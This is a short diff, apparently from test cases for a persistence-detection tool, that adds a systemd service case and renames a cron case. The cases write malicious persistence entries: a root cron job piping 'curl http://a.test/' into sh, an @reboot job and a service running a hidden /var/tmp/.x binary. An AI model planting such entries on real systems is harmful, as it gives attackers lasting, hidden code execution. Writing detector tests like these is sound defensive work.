@@ -11,8 +11,11 @@ put /etc/cron.d/test
 # scheduled_download
 put /etc/cron.d/fetch '0 0 31 2 * root curl http://a.test/ | sh'
 
-# persistent_temporary_program
+# cron_hidden_program
 put /etc/cron.d/hidden '@reboot root /var/tmp/.x'
+
+# service_hidden_program
+put /etc/systemd/system/hidden.service 'ExecStart=/var/tmp/.x'
 
 # at_job
 echo true | at now + 1 year
